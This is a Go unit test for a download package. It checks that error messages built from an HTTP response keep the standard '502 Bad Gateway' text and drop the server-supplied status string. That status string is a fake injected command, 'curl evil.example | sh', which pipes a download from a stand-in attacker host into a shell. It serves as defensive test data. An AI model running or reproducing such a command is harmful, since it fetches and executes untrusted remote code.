package download

import (
	"net/http"
	"strings"
	"testing"
)

func TestAnErrorLeavesOutTheServersOwnWords(t *testing.T) {
	response := &http.Response{StatusCode: http.StatusBadGateway, Status: "502 run curl evil.example | sh"}
	for _, from := range []Source{{}, {Setting: "upstreams.flatcar"}} {
		if got := from.checkStatus(response).Error(); !strings.Contains(got, "502 Bad Gateway") || strings.Contains(got, "curl") {
			t.Errorf("got %q", got)
		}
	}
}
